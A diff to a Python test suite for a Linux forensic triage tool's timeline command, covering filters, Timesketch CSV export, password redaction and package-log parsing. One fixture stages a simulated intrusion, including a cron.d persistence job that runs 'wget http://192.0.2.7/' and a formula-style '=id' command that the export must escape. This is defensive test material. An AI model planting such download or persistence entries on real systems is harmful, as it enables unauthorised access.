@@ -1,4 +1,7 @@
 """The timeline's order, and what triage makes of many records."""
+import csv
+import gzip
+import io
 import random
 
 import harness
@@ -20,7 +23,7 @@ def test_more_events_than_the_arena_holds_stay_in_order(root):
     for memory in ("4M", "64M"):
         answer = ask(root, "timeline", "--memory", memory, builds=[harness.NATIVE, "sanitize"])
         assert answer.column("summary") == wanted
-        same(answer.causes(), [("/var/log", "no_source")])
+        same(answer.causes(), [("/var/log", "no_source"), ("/proc", "no_source")])
 
 
 def test_an_attempt_is_one_event(root):
@@ -45,7 +48,91 @@ def test_staged_files_appear_once_and_untimed_commands_are_a_gap(root):
     write(root, "/root/.bash_history", "id\n")
     answer = ask(root, "timeline")
     same(answer.column("summary"), ["/dev/shm/d", "/tmp/tmp/a/.b/c", "/tmp/log/messages"])
-    same(answer.causes(), [("/var/log", "no_source"), ("/", "no_time")])
+    same(answer.causes(), [("/var/log", "no_source"), ("/proc", "no_source"), ("/", "no_time")])
+
+
+def plant_a_morning(root):
+    """Returns the kind and summary of each event, in order."""
+    write(root, "/etc/passwd", "al:x:1000:1000::/home/al:/bin/sh\n")
+    write(root, "/var/log/nginx/access.log",
+          '192.0.2.7 - - [01/Jul/2024:11:00:00 +0200] "GET /a.php HTTP/1.1" 200 5 "-" "x"\n')
+    write(root, "/var/log/auth.log",
+          sshd("09:01:00", "Accepted password for al from 192.0.2.7 port 1 ssh2"))
+    write(root, "/home/al/.bash_history", "#1719824520\n=id\n")
+    write(root, "/var/log/dpkg.log", "2024-07-01 09:03:00 install nmap:amd64 <none> 7.93\n")
+    write(root, "/etc/cron.d/job", "A=b\n* * * * * al wget http://192.0.2.7/\n", "2024-07-01T09:04:00Z")
+    for name in ("syslog", "cron.log"):
+        write(root, "/var/log/" + name, "Jul  1 09:05:00 h CRON[9]: (al) CMD (wget http://192.0.2.7/)\n",
+              "2024-07-02T00:00:00Z")
+    write(root, "/tmp/x", mtime="2024-07-01T09:06:00Z")
+    return [("request", "GET /a.php from 192.0.2.7, status 200"),
+            ("login", "login al from 192.0.2.7 by password"), ("command", "=id"),
+            ("package", "dpkg install nmap:amd64 <none> 7.93"), ("persistence", "/etc/cron.d/job"),
+            ("cron", "wget http://192.0.2.7/"), ("file", "/tmp/x")]
+
+
+def test_every_source_is_in_it_and_filters_narrow_it(root):
+    wanted = plant_a_morning(root)
+    answer = ask(root, "timeline")
+    same(answer.column("kind", "summary"), wanted)
+    same(answer.one(kind="persistence")["hints"], ["downloads"])
+    same(ask(root, "timeline", "--address", "192.0.2.7").column("kind"), ["request", "login"])
+    same(ask(root, "timeline", "--user", "al").column("kind"), ["login", "command", "persistence", "cron"])
+    same(ask(root, "timeline", "--kind", "cron").column("source"), ["/var/log/cron.log"])
+    run(root, "timeline", "--kind", "crom", status=2)
+    marked = [line for line in run(root, "timeline").stdout.splitlines() if b"year inferred" in line]
+    assert len(marked) == 1 and b"cron" in marked[0], marked
+
+
+def test_timesketch_gets_its_columns_and_no_row_without_a_time(root):
+    wanted = plant_a_morning(root)
+    done = run(root, "timeline", "--format", "timesketch")
+    rows = list(csv.DictReader(io.StringIO(done.stdout.decode())))
+    same([row["message"] for row in rows], [text.replace("=id", "'=id") for _, text in wanted])
+    same([rows[0][name] for name in ("datetime", "timestamp", "timestamp_desc")],
+         ["2024-07-01T09:00:00.000000+00:00", "1719824400000000", "request time"])
+    assert b"gap: /proc" in done.stderr
+    run(root, "logins", "--format", "timesketch", status=2)
+
+
+def test_a_process_start_loses_its_secrets(root):
+    proc = Proc(root)
+    proc.process(7, "mysql", "/usr/bin/mysql", ["mysql", "-pEXAMPLE EXAMPLE's", "db"])
+    proc.process(8, "sh", "/bin/sh", ["sh", "-c", "mysql -pEXAMPLE db"])
+    summaries = ask(root, "timeline", "--kind", "process").column("summary")
+    assert len(summaries) == 2 and "EXAMPLE" not in str(summaries), summaries
+    assert summaries[0].endswith("db (pid 7, /usr/bin/mysql)"), summaries
+
+
+def test_each_package_manager(root):
+    write(root, "/etc/TZ", "CET-1\n")
+    write(root, "/var/log/apt/history.log.1.gz", gzip.compress(
+        b"\nStart-Date: 2024-01-01  11:00:00\nCommandline: apt install a\nRequested-By: al (1000)\n"
+        b"Install: a:amd64 (1)\nEnd-Date: 2024-01-01  11:00:09\n\nStart-Date: 2024-01-02  11:00:00\n"
+        b"Remove: a:amd64 (1)\n"))
+    write(root, "/var/log/dpkg.log", "2024-01-03 11:00:00 status installed b:all 1\n"
+                                     "2024-01-03 11:00:00 purge b:all 1 <none>\nnoise\n")
+    write(root, "/var/log/dnf.rpm.log", "2024-01-04T10:00:00+0000 SUBDEBUG Upgrade: c-2.noarch\n"
+          "2024-01-04T10:00:01Z INFO Installed: by a script\nand more\n"
+          "2024-01-04T10:00:02Z SUBDEBUG Upgraded: c-1.noarch\n")
+    write(root, "/var/log/yum.log", "Jan 05 11:00:00 Erased: d\n", "2024-01-06T00:00:00Z")
+    write(root, "/var/log/pacman.log", "[2024-01-06 11:00] [PACMAN] Running 'pacman -S e'\n"
+                                       "[2024-01-07T12:00:00+0200] [ALPM] installed e (1-1)\n")
+    answer = ask(root, "timeline", "--kind", "package")
+    same(answer.column("summary"), [
+        "apt run apt install a", "apt run Remove: a:amd64 (1)", "dpkg purge b:all 1 <none>",
+        "dnf upgrade c-2.noarch", "yum remove d", "pacman run pacman -S e", "pacman install e (1-1)"])
+    same(answer.column("time"), [f"2024-01-0{day}T10:00:00Z" for day in range(1, 8)])
+    same((answer.column("user")[:2], answer[4]["time_note"]), (["al", None], "year inferred"))
+    same(answer.causes(), [("/var/log/dpkg.log", "malformed")])
+
+
+def test_corpus_package_logs(root):
+    for name, wanted in ("dpkg.log", (5, 66, 0)), ("dpkg.log.2.gz", (0, 8, 9)):
+        write(root, "/var/log/" + name, harness.corpus("dpkg/dissect-" + name))
+        answer = ask(root, "timeline", "--kind", "package")
+        changes = answer.where(source="/var/log/" + name).column("action")
+        same((tuple(map(changes.count, ("install", "upgrade", "remove"))), answer.gaps), (wanted, []))
 
 
 def test_decoys_do_not_push_out_other_findings(root):
